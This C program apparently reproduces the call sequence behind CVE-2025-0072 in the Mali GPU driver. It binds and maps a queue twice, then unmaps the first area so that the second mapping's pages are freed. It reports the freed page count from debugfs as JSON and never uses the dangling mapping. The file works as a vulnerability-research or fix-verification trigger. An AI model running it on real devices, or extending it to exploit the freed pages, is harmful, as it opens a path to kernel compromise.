// SPDX-License-Identifier: GPL-2.0
/*
 * rebind: the order of calls behind CVE-2025-0072, up to the dangling mapping, which is never used.
 * A queue is bound and mapped twice, and closing the first area frees the pages of the second.
 * Prints what happened as JSON.
 */
#include "client.h"

#include <glob.h>
#include <inttypes.h>
#include <stdio.h>
#include <stdlib.h>

/* That of r50p0, so that every release gives the queue pages of its own. */
#define INTERFACE 31

/* The driver's own count of the free pages in this context's pool. */
static long pooled_pages(void)
{
	char text[128];
	glob_t found;

	snprintf(text, sizeof(text), "/sys/kernel/debug/mali0/ctx/%d_*/mem_pool_size", getpid());
	if (glob(text, 0, NULL, &found))
		errx(1, "there is no %s", text);

	int file = (int)must(open(found.gl_pathv[0], O_RDONLY), found.gl_pathv[0]);

	text[must(read(file, text, sizeof(text) - 1), "read")] = '\0';
	close(file);
	globfree(&found);
	return strtol(text, NULL, 10);
}

int main(void)
{
	int gpu = open_context(INTERFACE);
	uint64_t queue = new_queue(gpu);
	uint64_t group = new_group(gpu);
	char *first = bind_and_map(gpu, queue, group);

	if (!first)
		err(1, "BIND_QUEUE");
	MUST_CALL(gpu, END_GROUP, &group);

	char *second = bind_and_map(gpu, queue, new_group(gpu));
	long before = pooled_pages();

	unmap_pages(first, QUEUE_AREA_PAGES);
	printf("{\"pid\": %d, \"second_area\": %" PRIuPTR ", \"pages_pooled\": %ld}\n", getpid(),
	       (uintptr_t)second, pooled_pages() - before);
	if (second)
		unmap_pages(second, QUEUE_AREA_PAGES);
	MUST_CALL(gpu, END_QUEUE, &queue);
	unmap_pages((void *)(uintptr_t)queue, 1);
	return 0;
}
